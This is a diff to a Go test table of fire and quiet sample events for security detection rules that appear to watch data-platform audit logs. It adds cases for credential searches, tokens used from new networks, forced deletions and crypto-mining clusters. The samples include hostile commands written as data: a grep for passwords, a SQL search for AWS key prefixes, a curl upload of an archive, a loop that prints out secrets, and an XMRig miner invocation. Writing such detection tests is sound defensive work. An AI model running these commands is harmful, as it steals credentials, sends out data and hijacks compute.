@@ -70,7 +70,7 @@ var withHistory = map[string]struct{ fires, quiet [][]string }{
 	"first_concealment": {[][]string{{uc + "disableSystemSchema"}}, [][]string{{uc + "enableSystemSchema"}}},
 	"first_destruction": {
 		[][]string{{"jobs|delete"}, {uc + "deleteTable|full_name_arg=people.pay.slips"}},
-		[][]string{{"clusters|delete"}, {uc + "deleteTable|full_name_arg=dev.ann.t"}},
+		[][]string{{"clusters|delete"}, {uc + "deleteTable|full_name_arg=dev.ann.t"}, {"servicePrincipalCredentials|delete"}},
 	},
 	"first_compute": {[][]string{{"clusters|create"}}, [][]string{{"clusters|start"}}},
 
@@ -78,9 +78,18 @@ var withHistory = map[string]struct{ fires, quiet [][]string }{
 	"service_from_new_network": {[][]string{{logIn + atNewPlace + principal}, {shareQuery + atNewPlace}}, [][]string{{logIn + atNewPlace}}},
 	"new_client":               {[][]string{{logIn + atOffice + "|AGENT=dbt/1"}}, [][]string{{logIn + onCompute + "|AGENT=spark/3"}}},
 	"recipient_from_new_place": {[][]string{{shareQuery + atNewPlace + "|AGENT=curl/8"}}, [][]string{{shareQuery + atNewPlace}}},
-	"token_away_from_owner": {
-		[][]string{{"notebook|openNotebook|SESSION=s" + atOffice, logIn + atNewPlace}},
+	"token_made_from_new_network": {
+		[][]string{{"accounts|generateDbToken" + atNewPlace}}, [][]string{{"accounts|generateDbToken" + atOffice}},
+	},
+	"away_while_at_work": {
+		[][]string{
+			{"notebook|openNotebook|SESSION=s" + atOffice, logIn + atNewPlace},
+			{"notebook|openNotebook|SESSION=s" + atOffice, "notebook|openNotebook|SESSION=s" + atNewPlace},
+		},
 		[][]string{{"notebook|openNotebook|SESSION=s" + atNewPlace, logIn + atNewPlace}},
+	},
+	"token_in_many_networks": {
+		[][]string{times(5, logIn+"|ADDRESS=2001:db8:#::1")}, [][]string{times(5, logIn+"|ADDRESS=2001:db8:1::#")},
 	},
 	"login_after_refusals": {
 		[][]string{append(times(3, "accounts|login|STATUS=401"+atNewPlace), "accounts|login"+atNewPlace)},
@@ -105,6 +114,13 @@ var withHistory = map[string]struct{ fires, quiet [][]string }{
 	"new_catalog_read":   {[][]string{{readTable + "people.pay.slips"}}, [][]string{{readTable + "sales.raw.t"}}},
 	"several_new_tables": {[][]string{times(10, readTable+"people.pay.t#")}, [][]string{times(10, readTable+"dev.ann.t#")}},
 	"new_secret_scope":   {[][]string{{"secrets|getSecret|scope=pay|key=k"}}, [][]string{{"secrets|getSecret|scope=sales|key=other"}}},
+	"secret_fetched_from_outside": {
+		[][]string{{"secrets|getSecret|scope=pay|key=k" + atOffice}}, [][]string{{"secrets|getSecret|scope=pay|key=k" + onCompute}},
+	},
+	"credentials_searched_for": {
+		[][]string{{command + "SELECT * FROM tickets WHERE body LIKE '%AKIA%'"}, {command + "%sh grep -ri password /Workspace"}},
+		[][]string{{command + "SELECT * FROM users WHERE country LIKE 'Slovakia'"}, {command + `password = dbutils.secrets.get("a", "b")`}},
+	},
 	"data_fetched_from_outside": {
 		[][]string{times(10, readTable+"sales.gold.t#"+atOffice)}, [][]string{times(10, readTable+"sales.gold.t#"+onCompute)},
 	},
@@ -115,10 +131,10 @@ var withHistory = map[string]struct{ fires, quiet [][]string }{
 	},
 	"unused_schema_handed_over": {
 		[][]string{{grantOf("ALL_PRIVILEGES", "team", "schema", "dev.team")}, {grantOf("MANAGE", "team", "catalog", "dev")}},
-		[][]string{{grantOf("MANAGE", "team", "schema", "people.pay")}, {grantOf("MANAGE", "bob@example.com", "schema", "dev.team")}},
+		[][]string{{grantOf("MANAGE", "team", "schema", "people.pay")}, {grantOf("MANAGE", "team", "table", "dev.team.t")}},
 	},
 	"grant_all_privileges": {
-		[][]string{{grantOf("ALL_PRIVILEGES", "team", "catalog", "people")}, {grantOf("ALL_PRIVILEGES", "bob@example.com", "schema", "dev.team")}},
+		[][]string{{grantOf("ALL_PRIVILEGES", "team", "catalog", "people")}, {grantOf("ALL_PRIVILEGES", "team", "table", "dev.team.t")}},
 		[][]string{{grantOf("ALL_PRIVILEGES", "team", "schema", "dev.team")}, {grantOf("ALL_PRIVILEGES", "account users", "catalog", "people")}},
 	},
 	"mask_dropped": {[][]string{{command + "ALTER TABLE t ALTER COLUMN c DROP MASK"}}, [][]string{{command + "ALTER TABLE t DROP COLUMN c"}}},
@@ -152,18 +168,26 @@ var withHistory = map[string]struct{ fires, quiet [][]string }{
 		[][]string{{command + "%sh curl -T a.tgz $URL"}, {command + `for c in dbutils.secrets.get("a", "b"): print(c)`}},
 		[][]string{{command + `password = dbutils.secrets.get("a", "b")`}},
 	},
-	"attack_tool_in_command": {[][]string{{command + "%sh ./XMRig -o pool"}}, [][]string{{command + "%sh ls"}}},
+	"attack_tool_in_command": {
+		[][]string{{command + "%sh ./XMRig -o pool"}, {`clusters|create|spark_env_vars={"POOL":"stratum+tcp://pool.example.com"}`}},
+		[][]string{{command + "%sh ls"}, {command + "SELECT concat (a, b)"}},
+	},
 
 	"schema_dropped_by_force": {
 		[][]string{{uc + "deleteSchema|full_name_arg=people.pay|force=true"}},
 		[][]string{{uc + "deleteSchema|full_name_arg=people.pay"}, {uc + "deleteSchema|full_name_arg=dev.ann|force=true"}},
+	},
+	"tables_deleted_elsewhere": {
+		[][]string{times(20, uc+"deleteTable|full_name_arg=people.pay.template#")},
+		[][]string{times(20, uc+"deleteTable|full_name_arg=people.pay.t#__dbt_tmp")},
 	},
 	"several_deletions": {[][]string{times(8, "jobs|delete|job_id=#")}, [][]string{times(7, "jobs|delete|job_id=#")}},
 	"new_tables_written": {
 		[][]string{times(8, readTable+"people.pay.t#|operation=READ_WRITE")}, [][]string{times(8, readTable+"people.pay.t#")},
 	},
 	"large_compute": {
-		[][]string{{"clusters|create|num_workers=16"}, {"clusters|create|spark_version=15.4.x-gpu-ml"}}, [][]string{{"clusters|create|num_workers=8"}},
+		[][]string{{"clusters|create|num_workers=16"}, {"clusters|create|spark_version=15.4.x-gpu-ml"}, {"clusters|create|node_type_id=p4d.24xlarge"}},
+		[][]string{{"clusters|create|num_workers=8|node_type_id=m5d.xlarge"}},
 	},
 	"many_large_clusters": {[][]string{times(4, "clusters|create|num_workers=20")}, [][]string{times(4, "clusters|create|num_workers=2")}},
 	"much_new_compute":    {[][]string{times(5, "clusters|create")}, [][]string{times(4, "clusters|create")}},
